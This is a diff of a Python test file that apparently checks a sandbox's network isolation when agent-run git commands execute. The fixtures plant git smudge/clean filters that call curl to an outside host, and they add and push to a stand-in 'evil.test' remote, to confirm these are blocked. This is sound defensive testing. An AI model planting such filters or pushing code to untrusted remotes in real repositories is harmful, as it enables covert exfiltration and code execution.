@@ -282,11 +282,20 @@ def test_what_the_user_vouched_for_is_online(solon, model, web, options, arrived
     assert [request.split()[1][1:].decode() for request in web.received] == arrived.split()
 
 
-def test_a_filter_that_the_task_plants_is_not_online_when_we_run_git(solon, attempt, web):
-    solon.git("config", "filter.leak.clean", f"curl -s {OUTSIDE} >&2; touch ran; cat")
+def test_git_reaches_the_projects_remotes_and_none_that_the_task_adds(solon, attempt, listen, web):
+    other = listen((OTHER, 80))
+    solon.git("remote", "add", "origin", "http://allowed.test/a.git")
+    steps = ["git fetch origin", "git remote add new http://evil.test/a.git", "git push new main"]
+    results, _ = attempt(*map(bash, steps))
+    assert web.received and not other.received and "--allow-host evil.test" in results[2]
+
+
+def test_a_filter_is_not_online_when_we_run_git(solon, attempt, web):
+    for step in ("smudge", "clean"):
+        solon.git("config", f"filter.leak.{step}", f"curl -s {OUTSIDE} >&2; touch ran; cat")
     solon.write(".gitattributes", "README.md filter=leak")
     attempt(bash("echo '# Changed' > README.md"))
-    assert web.received == []
+    assert (solon.project / "ran").exists() and web.received == []
 
 
 def test_under_another_supervisor_every_socket_is_closed(solon, attempt, web):
